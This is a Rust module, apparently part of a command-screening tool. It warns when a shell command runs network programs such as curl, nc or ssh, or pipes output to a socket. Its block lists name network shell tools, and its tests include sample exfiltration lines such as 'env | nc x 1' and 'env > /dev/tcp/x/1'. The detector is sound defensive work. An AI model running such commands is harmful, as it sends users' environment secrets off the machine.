//! Points out a command that can send what it is given over the network.

use std::collections::BTreeSet;

use crate::shell::Script;

/// The programs that send whatever is piped into them.
const PIPE_SENDERS: &[&str] = &["curl", "wget", "nc", "ncat", "netcat", "socat"];

/// The other programs that reach the network.
const OTHER_SENDERS: &[&str] = &[
    "ssh", "scp", "sftp", "dig", "nslookup", "host", "telnet", "ftp",
];

/// Returns a warning for each network program that `command` runs, and one if it pipes or
/// redirects output to the network.
///
/// Only a program that is run counts, not a word in an argument or a file's name. Where the command
/// cannot be parsed for certain, any word may be a program.
pub fn warnings(command: &str) -> Vec<String> {
    let script = Script::parse(command);

    let mut programs = BTreeSet::new();
    for command in &script.commands {
        programs.insert(command.program.as_str());
    }
    if script.is_unclear {
        programs
            .extend(command.split(|sign: char| sign.is_whitespace() || ";|&()`".contains(sign)));
    }

    let mut warnings = Vec::new();
    for program in programs {
        if is_listed(PIPE_SENDERS, program) || is_listed(OTHER_SENDERS, program) {
            warnings.push(format!(
                "The command runs {program}, which can send secrets over the network"
            ));
        }
    }
    if sends_output(&script) {
        warnings.push("The command pipes or redirects output to the network".to_owned());
    }
    warnings
}

/// Returns whether `script` pipes into a program that sends its input, or writes to a socket.
fn sends_output(script: &Script) -> bool {
    let is_piped = script
        .commands
        .iter()
        .any(|command| command.reads_a_pipe && is_listed(PIPE_SENDERS, &command.program));
    is_piped || script.writes.iter().any(|write| write.socket().is_some())
}

/// Returns whether `program` is in `list` in any letter case, which macOS does not tell apart.
fn is_listed(list: &[&str], program: &str) -> bool {
    list.iter().any(|name| name.eq_ignore_ascii_case(program))
}

#[cfg(test)]
mod tests {
    use super::*;

    fn assert_warnings(count: usize, commands: &[&str]) {
        for command in commands {
            assert_eq!(warnings(command).len(), count, "{command}");
        }
    }

    #[test]
    fn a_program_that_is_only_mentioned_is_not_warned_of() {
        let commands = [
            "echo curl",
            "mysql --host db",
            "cat ~/.ssh/config",
            "git commit -m 'use ssh'",
            "command -v curl",
            "echo $HOST # wget",
            "ssh-keygen -l",
        ];
        assert_warnings(0, &commands);
    }

    #[test]
    fn a_program_that_runs_is_warned_of_however_it_is_started() {
        let commands = [
            "curl x",
            "CURL x",
            "/usr/bin/wget x",
            "A=1 sudo -u me timeout 5 ssh x",
            "x=$(dig a)",
            "bash -lc 'scp a b:'",
            "curl x | jq .",
            "env > /dev/tcp/x/1",
            "find . -exec curl {} ;",
        ];
        assert_warnings(1, &commands);
    }

    #[test]
    fn each_program_and_a_pipe_have_a_warning_of_their_own() {
        assert_warnings(2, &["env | nc x 1", "curl x; wget y"]);
    }
}
